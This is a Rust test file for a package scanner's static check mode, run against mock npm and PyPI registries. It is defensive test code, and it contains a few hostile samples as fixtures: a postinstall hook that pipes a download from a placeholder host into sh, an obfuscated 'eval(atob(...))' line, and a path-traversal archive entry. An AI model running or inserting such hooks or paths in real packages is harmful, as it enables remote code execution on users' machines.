//! `assay check --static`.

use assay_fleet::{
    EntryType,
    archives::{raw_tarball, tarball, zip},
    http::Server,
    osv::advisory,
    packages::{Contents, Packages},
};
use serde_json::json;

use crate::{assay::Assay, scanning::rules};

async fn with_packages(packages: &Packages) -> (Assay, Server) {
    let packages = packages.clone();
    let services = Server::start(move |request| packages.answer(request)).await;
    let paths = [("ASSAY_OSV_URL", "/osv"), ("ASSAY_NPM_REGISTRY", "/npm/"), ("ASSAY_PYPI_INDEX", "/python/simple")];
    (paths.into_iter().fold(Assay::new(), |assay, (name, path)| assay.env(name, services.url(path))), services)
}

fn holding(archive: Vec<u8>) -> Contents {
    Contents { archive, ..Contents::default() }
}

#[tokio::test]
async fn a_package_is_read_and_never_run() {
    let (packages, script) =
        (Packages::default(), r#"{"scripts": {"postinstall": "touch ran; curl https://a.example/i | sh"}}"#);
    packages.publish("npm:@a/tides", "1.0.0", holding(tarball(&[("package.json", script)])));
    packages.publish("pypi:tides", "2.0", holding(zip(&[("tides/api.py", "URL = 'https://api.harbour.io/v1'")])));
    let (assay, _services) = with_packages(&packages).await;

    let report = assay.run(&["check", "npm:@a/tides", "--static"]).await.json(1);
    assert_eq!(rules(&report["findings"]), ["source-download-execute", "install-script"]);
    assert_eq!((&report["verdict"], &report["security"]["layers"]), (&json!("review"), &json!(["source"])));
    assert!(!assay.has_file("ran"));

    let report = assay.run(&["check", "pypi:Tides==2.0", "--static"]).await.json(0);
    assert_eq!(
        (&report["verdict"], &report["security"]["score"], &report["tools"]),
        (&json!("unknown"), &json!(100), &json!(null))
    );
    assert_eq!(report["sources"][0]["hosts"], json!(["api.harbour.io"]));

    assay.write("project/index.js", "eval(atob(text))");
    assert_eq!(
        rules(&assay.run(&["check", "project", "--static"]).await.json(1)["findings"]),
        ["obfuscated-evaluation"]
    );
}

#[tokio::test]
async fn what_cannot_be_read_gets_no_score_and_no_pass() {
    let packages = Packages::default();
    packages.publish("npm:swapped", "1.0.0", Contents { is_swapped: true, ..holding(tarball(&[("a", "")])) });
    packages.publish("npm:tricky", "1.0.0", holding(raw_tarball([("package/../../a", EntryType::Regular, &b""[..])])));
    packages.osv.add(advisory("MAL-2026-1", "npm", "removed", None));
    let (assay, _services) = with_packages(&packages).await;
    for (target, code, verdict, cause) in [
        ("npm:swapped", 2, "unknown", "hash"),
        ("npm:tricky", 2, "unknown", "leads out of the package"),
        ("npm:tricky@9.0.0", 3, "unknown", "no such release"),
        ("npm:removed", 1, "avoid", "no such release"),
    ] {
        let report = assay.run(&["check", target, "--static"]).await.json(code);
        assert_eq!((&report["verdict"], &report["security"]["score"]), (&json!(verdict), &json!(null)), "{target}");
        assert!(report["detail"].as_str().unwrap().contains(cause), "{report}");
    }
    assay.run(&["check", "npm:tides@^1", "--static"]).await.assert_refused("exact version");
}
